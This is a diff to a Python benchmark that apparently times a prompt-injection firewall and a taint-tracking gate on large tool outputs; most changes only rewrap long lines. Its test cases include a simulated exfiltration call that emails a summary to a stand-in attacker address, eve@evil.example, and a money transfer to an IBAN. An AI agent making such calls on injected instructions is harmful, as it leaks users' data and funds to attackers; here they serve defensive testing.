@@ -63,6 +63,8 @@ def page(size):
 
 
 def long_output(size):
+    from agentdojo_replay import TAINTGATE
+
     firewall, text, request = Firewall(), page(size), "Read the page, and email a summary to kim@example.com."
     messages = [{"role": "user", "content": request}, {"role": "tool", "name": "get_page", "content": text}]
     conversation, session = firewall.conversation(), taintgate.Session(TAINTGATE, [request])
@@ -70,7 +72,9 @@ def long_output(size):
     session.observe("get_page", text)
     call = ToolCall("send_email", {"recipient": "eve@evil.example", "body": "Here is the summary."})
     first = microseconds(firewall.check, call, conversation, repeats=1)
-    report(f"First check after {size / 1e6:g} MB", first, microseconds(session.check, call.name, call.arguments))
+    report(
+        f"First check after {size / 1e6:g} MB", first, microseconds(session.check, call.name, call.arguments)
+    )
 
 
 def large_results():
@@ -86,7 +90,10 @@ def large_results():
         "JSON lines": ("list_customers", "\n".join(map(json.dumps, people))),
         "Python repr": ("list_customers", repr(people)),
         "YAML": ("list_customers", yaml.dump(people, Dumper=yaml.CSafeDumper)),
-        "CSV": ("list_customers", "id,email,total\n" + "".join(f"c{n},u{n}@example.com,{n}\n" for n in range(33_000))),
+        "CSV": (
+            "list_customers",
+            "id,email,total\n" + "".join(f"c{n},u{n}@example.com,{n}\n" for n in range(33_000)),
+        ),
         "Listing": ("list_files", "\n".join(f"{n}  a{n}.csv  u{n}@example.com" for n in range(28_000))),
     }
 
@@ -110,11 +117,16 @@ def at_scale():
         ToolCall("send_money", {"to": "DE02120300000000202051", "amount": 77.77}),
     )
     for label, (tool, text) in large_results().items():
-        add, check, _ = map(max, zip(*(min((cost(tool, text, call) for _ in range(3)), key=sum) for call in calls), strict=True))
+        add, check, _ = map(
+            max,
+            zip(*(min((cost(tool, text, call) for _ in range(3)), key=sum) for call in calls), strict=True),
+        )
         tracemalloc.start()
         kept = max(cost(tool, text, call)[2] for call in calls) / sys.getsizeof(text)
         tracemalloc.stop()
-        print(f"{label:<14}add {add:>4.1f} ms   slowest first check {check:>6.1f} ms   index {kept:.1f}x the text")
+        print(
+            f"{label:<14}add {add:>4.1f} ms   slowest first check {check:>6.1f} ms   index {kept:.1f}x the text"
+        )
 
 
 if __name__ == "__main__":
